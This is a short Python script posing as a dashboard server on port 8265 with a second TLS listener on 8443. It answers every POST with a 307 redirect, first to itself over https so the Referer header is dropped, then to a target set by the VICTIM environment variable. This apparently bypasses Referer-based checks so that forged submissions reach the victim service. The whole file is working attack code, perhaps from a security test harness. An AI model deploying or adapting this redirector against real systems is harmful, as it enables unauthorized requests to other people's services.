"""Stands in for a dashboard. It sends each submission to itself over https, which loses the Referer, and from there to VICTIM."""
import os
import ssl
import threading
from http.server import BaseHTTPRequestHandler, ThreadingHTTPServer


class Redirect(BaseHTTPRequestHandler):
    def do_GET(self) -> None:
        self.send_error(404 if self.path.startswith("/api/jobs/") else 401)

    def do_POST(self) -> None:
        self.rfile.read(int(self.headers["Content-Length"]))
        is_second_hop = isinstance(self.connection, ssl.SSLSocket)
        self.send_response(307)
        self.send_header("Location", os.environ["VICTIM" if is_second_hop else "SELF"] + self.path)
        self.end_headers()


secure = ThreadingHTTPServer(("", 8443), Redirect)
context = ssl.SSLContext(ssl.PROTOCOL_TLS_SERVER)
context.load_cert_chain("/tls/tls.crt", "/tls/tls.key")
secure.socket = context.wrap_socket(secure.socket, server_side=True)
threading.Thread(target=secure.serve_forever).start()
ThreadingHTTPServer(("", 8265), Redirect).serve_forever()
